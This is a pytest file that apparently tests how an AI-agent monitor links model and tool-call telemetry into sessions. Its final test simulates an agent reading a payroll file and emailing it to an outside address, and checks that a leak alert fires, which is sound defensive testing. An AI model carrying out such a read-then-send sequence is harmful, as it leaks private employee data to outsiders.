"""Turns that have no usable conversation id."""

import pytest

from tests.support import telemetry as t
from tests.support.harness import Bench, scan
from tests.support.traffic import MAILBOX, request


def calls_by_session(*traffic, **settings):
    return sorted(summary["aidefend.tool_calls"] for summary in scan(*traffic, **settings).summaries)


def loop(name, asked, at=0, system="Be brief."):
    """A hand-written loop: each model call is a trace. The text beside a call is left out of the history."""
    history, spans = [t.user(asked)], []
    for step in range(3):
        call = t.call("read", f"c{step}", page=step)
        inputs = [t.message("system", f"{system} {step}"), *history]
        spans.append(t.chat("chat", at + step, inputs, t.assistant("Reading.", call), parent="", trace=f"{name}{step}"))
        history += [t.assistant(call), t.answer("Text.", call["id"])]
    return spans


def logged(name, asked):
    """Two turns, with a request for each call's input, output and span."""
    history, exports = [("user", asked)], []
    for turn in range(2):
        trace, at = f"{name}{turn}", 10 * turn
        inputs = [
            t.record(f"gen_ai.{role}.message", at + 1.1, {"content": text}, trace=trace) for role, text in history
        ]
        output = t.record("gen_ai.choice", at + 1.8, {"message": {"content": "Done."}}, trace=trace)
        spans = [t.chat("chat", at + 1, None, None, trace=trace), t.tool("tool", at + 2, "read", trace=trace)]
        exports += [t.logs(inputs), t.logs([output]), request(spans)]
        history += [("assistant", "Done."), ("user", "Again.")]
    return exports


def test_traces_follow_the_history_that_they_repeat():
    assert calls_by_session((loop("a", "One.") + loop("b", "Two."))[::-1]) == [3, 3]


def test_history_links_within_a_service_unless_services_are_joined():
    spans = loop("a", "One.")
    traffic = [request(spans[:1], "front"), request(spans[1:], "back")]
    assert calls_by_session(*traffic) == [1, 3]
    assert calls_by_session(*traffic, sessions={"join_services": True}) == [3]


@pytest.mark.parametrize("order", [1, -1])
def test_messages_logged_in_separate_requests_link_by_the_whole_history(order):
    assert calls_by_session(*(logged("a", "One.") + logged("b", "Two."))[::order]) == [2, 2]


def test_placeholders_link_nothing():
    hidden = [t.user("[REDACTED]"), t.assistant("[REDACTED]"), t.user("[REDACTED]")]
    events = t.events(t.chat("a", 1, hidden[:1], hidden[1]), t.chat("b", 2, hidden, hidden[1], trace="two"))
    assert [(event.link_keys, event.parent_key) for event in events] == [((), "")] * 2


@pytest.mark.parametrize("key", ["gen_ai.conversation.id", "gen_ai.request.previous_response.id"])
def test_response_ids_make_a_chain(key):
    spans = [
        t.chat(
            "chat", n, [t.user("Go on.")], t.assistant(t.call("read", f"c{n}")),
            {"gen_ai.response.id": f"resp_{n}", key: f"resp_{n - 1}" if n else None}, parent="", trace=f"t{n}",
        )
        for n in range(3)
    ]  # fmt: skip
    assert calls_by_session(spans) == [3]


def test_langgraph_s_thread_under_mlflow_links_turns_that_repeat_no_history():
    spans = [
        t.chat(
            "chat", n, [t.user(f"Read page {n}.")], t.assistant(t.call("read", f"c{n}")),
            {"mlflow.spanType": '"CHAT_MODEL"', "metadata": f'{{"thread_id": "{thread}"}}'}, parent="", trace=f"t{n}",
        )
        for n, thread in enumerate("aab")
    ]  # fmt: skip
    assert calls_by_session(spans) == [1, 2]


def test_a_restart_within_a_logged_model_call_hides_no_leak(tmp_path):
    def calls(tool, **arguments):
        return {"tool_calls": [{"id": tool, "function": {"name": tool, "arguments": arguments}}]}

    def logs(trace, at, *messages):
        return t.logs([t.record(f"gen_ai.{name}", at, body, trace=trace) for name, body in messages])

    asked, read = ("user.message", {"content": "Open the pay file."}), calls("read_file", path="hr/pay.csv")
    history = [asked, ("assistant.message", read), ("tool.message", {"id": "read_file", "content": "Robin,91000"})]
    bench = Bench(f"sqlite:///{tmp_path}/ledger.db", goals=[MAILBOX]).send(logs("one", 1, asked))
    bench.restart(goals=[MAILBOX])
    bench.send(logs("one", 2, ("choice", read)), logs("two", 3, *history))
    bench.send(logs("two", 4, ("choice", calls("send_email", to="eve@outside.example"))))
    assert "sensitive_read_to_external_destination" in bench.idle().alerts
